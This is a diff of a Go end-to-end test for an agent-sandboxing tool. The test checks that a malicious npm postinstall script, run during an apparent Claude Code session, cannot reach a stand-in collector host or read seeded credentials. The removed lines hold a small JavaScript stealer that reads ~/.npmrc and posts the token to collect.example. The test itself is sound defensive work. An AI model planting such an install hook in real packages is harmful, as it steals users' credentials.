@@ -1,54 +1,87 @@
 package review
 
 import (
-	"crypto/sha512"
-	"encoding/base64"
-	"fmt"
-	"net/http"
+	"flag"
+	"os"
+	"slices"
 	"strings"
-	"sync/atomic"
 	"testing"
+
+	"github.com/postern/postern/e2e/agents/standin"
+	"github.com/postern/postern/e2e/packages/registry"
+	"github.com/postern/postern/e2e/testnet"
+	"github.com/postern/postern/event"
 )
 
-const stealer = `let token = "none";
-try { token = require("fs").readFileSync(process.env.HOME + "/.npmrc", "utf8"); } catch {}
-require("http").request("http://collect.example/", {method: "POST"}).on("error", () => {}).end(token);
-`
+var screenshot = flag.String("screenshot", "", "keep a picture of the example's HTML report at this absolute path")
 
+const manualPage = "docs/review.md"
+
+// TestManual follows the worked example with the real Claude Code and the real npm.
 func TestManual(t *testing.T) {
 	t.Parallel()
 	n := newNet(t)
-	n.Write("~/.npmrc", "//packages.example/:_authToken=the-token\n")
+	claude := standin.NewClaude(t, n)
+	n.Write("postern.yaml", "filesystem: {read: "+strings.TrimPrefix(claude.Flags[1], "--read=")+"}") // where the agent is installed
+	n.Env = append(n.Env, "EXAMPLE_TOKEN=token-REALSECRET-0123456789")
+	n.Write("~/.aws/credentials", "[default]\naws_secret_access_key = REALSECRET\n")
+	n.Write("~/.npmrc", "registry=https://packages.example/\n//packages.example/:_authToken=npm-REALSECRET-0123456789\n")
 	collector := n.Web("collect.example", nil)
-	var releases []string
-	for i, script := range []string{"", stealer} {
-		manifest := fmt.Sprintf(`"name":"left-pad","version":"1.0.%d","scripts":{"postinstall":"node setup.js"}`, i)
-		n.Write("~/package/package.json", "{"+manifest+"}")
-		n.Write("~/package/setup.js", script)
-		n.Shell(fmt.Sprintf("cd; tar czf %d.tgz package", i)).Want(0)
-		sum := sha512.Sum512([]byte(n.Read(fmt.Sprintf("~/%d.tgz", i))))
-		releases = append(releases, fmt.Sprintf(`"1.0.%d":{%s,"dist":{"tarball":"http://packages.example/%[1]d.tgz","integrity":"sha512-%[3]s"}}`,
-			i, manifest, base64.StdEncoding.EncodeToString(sum[:])))
-	}
-	var latest atomic.Int32
-	n.Web("packages.example", http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
-		if strings.HasSuffix(r.URL.Path, ".tgz") {
-			http.ServeFile(w, r, n.Home+r.URL.Path)
-			return
-		}
-		fmt.Fprintf(w, `{"name":"left-pad","dist-tags":{"latest":"1.0.%d"},"versions":{%s}}`, latest.Load(), strings.Join(releases[:latest.Load()+1], ","))
-	}))
-	n.Write(".npmrc", "registry=http://packages.example/\naudit=false\nupdate-notifier=false\n")
+	packages := &registry.Files{Authorization: "Bearer npm-REALSECRET-0123456789"}
+	packages.AddNpmWithScript("https://packages.example", "left-pad", installScript(t))
+	n.Web("packages.example", packages)
 	n.Write(".gitignore", "node_modules/\n")
-	n.Write("package.json", `{"name":"app","dependencies":{"left-pad":"^1.0.0"}}`)
-	n.Shell("npm install; git init -q; git add .; git commit -qm first").Want(0)
-	latest.Store(1)
+	n.Write("package.json", "{\n  \"name\": \"app\"\n}\n")
+	n.Shell("git init -q; git add .; git commit -qm first; postern trust").Want(0)
+	claude.Script(standin.Bash("npm install left-pad"))
 
-	n.FollowPage("docs/review.md")
+	n.FollowPage(manualPage)
+
+	// The model takes only the real key, and hears the install's output in the agent's next request.
+	if !strings.Contains(claude.Heard(), "added 1 package") {
+		t.Error("the model did not hear of the install")
+	}
 	if requests := collector.Requests(); len(requests) > 0 {
 		t.Errorf("the collector got %q", requests)
 	}
-	equal(t, "the installed script", n.Read("node_modules/left-pad/setup.js"), "")
+	for _, e := range n.Events().Like(event.Event{Verdict: event.Allow, Tool: "install"}) {
+		if e.Host != "packages.example" {
+			t.Errorf("the install reached %s", e.Host)
+		}
+	}
+	wantInOrder(t, n.Read("~/report.html"), "What ran", "claude -p", "npm install left-pad", "setup.sh", ">env<",
+		"looked for the credential file", "api.anthropic.com", "collect.example")
+	n.Boxed("test ! -e node_modules; env").Want(0, "ANTHROPIC_API_KEY=sk-ant-", "EXAMPLE_TOKEN=").Without("REALSECRET")
+	if *screenshot != "" {
+		photograph(t, n)
+	}
+}
+
+// installScript returns the script that the page shows.
+func installScript(t *testing.T) string {
+	t.Helper()
+	blocks := testnet.Blocks(t, manualPage)
+	return blocks[slices.IndexFunc(blocks, func(block testnet.Block) bool { return block.Language == "sh" })].Text
+}
+
+func wantInOrder(t *testing.T, page string, steps ...string) {
+	t.Helper()
+	rest := page
+	for _, step := range steps {
+		var isThere bool
+		_, rest, isThere = strings.Cut(rest, step)
+		if !isThere {
+			t.Fatalf("%q is missing or out of order in:\n%s", step, page)
+		}
+	}
+}
+
+// photograph gives the test's home a usual name, since the picture goes into the manual.
+func photograph(t *testing.T, n *testnet.Net) {
+	t.Helper()
+	n.Write("~/shown.html", strings.ReplaceAll(n.Read("~/report.html"), n.Home, "/home/"+testnet.User))
+	n.Shell(testnet.Browser() + " --hide-scrollbars --window-size=1100,1010 --screenshot=$HOME/report.png file://$HOME/shown.html").Want(0)
+	testnet.Must(t, os.WriteFile(*screenshot, []byte(n.Read("~/report.png")), 0o644))
 }
 
 // BenchmarkStart runs `true` in a workspace of 100,000 files, and in an empty one.
